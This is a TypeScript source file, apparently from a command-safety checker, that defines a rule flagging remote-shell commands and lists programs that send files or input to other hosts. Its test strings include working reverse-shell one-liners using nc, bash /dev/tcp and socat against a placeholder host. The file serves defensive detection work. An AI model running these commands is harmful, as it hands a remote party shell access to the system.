import { SHELLS } from "../../base/shells.ts";
import { type Program, program } from "../../model/program.ts";
import { rule } from "../../model/rule.ts";
import type { Call } from "../../syntax/command.ts";
import type { Word } from "../../syntax/shell/word.ts";
import { queries } from "../everyday.ts";
import { hasArgument } from "../operands.ts";
import { stopsGateway } from "../platforms/traffic.ts";
import { sendFile, sendInput, sendStdin, sendSubstituted } from "./sending.ts";

export const remoteShell = (when: (call: Call) => boolean) =>
  rule({
    id: "code.remote-shell",
    when,
    verdict: "ask",
    reason: "Gives whoever is at the other end a shell here.",
    matches: [
      "nc -e /bin/sh example.com 4444",
      "bash -i >& /dev/tcp/example.com/4444 0>&1",
      "socat tcp:example.com:1 exec:bash,pty",
    ],
    ignores: [
      "nc -zv example.com 443",
      "bash -c 'echo > /dev/tcp/example.com/443'",
      "socat tcp-listen:80,fork tcp:db:80",
    ],
  });

const startsShell = ({ text }: Word) =>
  text.includes("cmd.exe") || text.split(/\W/).some((word) => SHELLS.includes(word));

const STOPS_HAPROXY =
  /^(?:(?:disable|shutdown|del) (?:server|frontend|sessions)|set server \S+ state (?:maint|drain))/m;

const SOCKET: Partial<Program> = {
  // The ports of Redis and memcached.
  runs: (call) => (hasArgument(call, "6379", "11211") ? [{ language: "redis", from: "stdin" }] : []),
  effects: sendInput,
  subcommands: [
    {
      ...stopsGateway("socat", "nc|ncat|netcat -U"),
      when: ({ invocation }) => STOPS_HAPROXY.test(invocation.stdin?.text ?? ""),
    },
  ],
  downloads: () => [],
};

/** Programs that hand whatever they are given to another host. */
export default [
  program({
    names: ["nc", "ncat", "netcat"],
    options: "e|exec= c|sh-exec=",
    ...SOCKET,
    rules: () => [remoteShell(({ flags }) => flags.values("exec", "sh-exec").some(startsShell))],
  }),
  program({
    names: ["socat"],
    ...SOCKET,
    rules: () => [
      remoteShell(({ operands }) => operands.some((word) => /^(?:exec|system):/i.test(word.text) && startsShell(word))),
    ],
  }),
  program({ names: ["telnet"], ...SOCKET }),
  program({ names: ["pastebinit", "wgetpaste"], effects: sendInput }),
  program({
    names: ["mail", "mailx", "mutt", "sendmail"],
    options: "a= A|attach= s=",
    effects({ flags }, does) {
      sendStdin(does);
      for (const file of flags.values("a", "attach")) sendFile(file, does);
    },
  }),
  program({
    names: ["croc", "wormhole"],
    effects({ operands: [action, ...files] }, does) {
      if (action?.text === "send") for (const file of files) sendFile(file, does);
    },
  }),
  program({
    names: ["dig", "nslookup", "host", "ping", "traceroute"],
    effects: ({ operands }, does) => sendSubstituted(operands, does),
    subcommands: [queries("*", "c= 4 6", /^\+?\w[\w.-]*$/)],
  }),
];
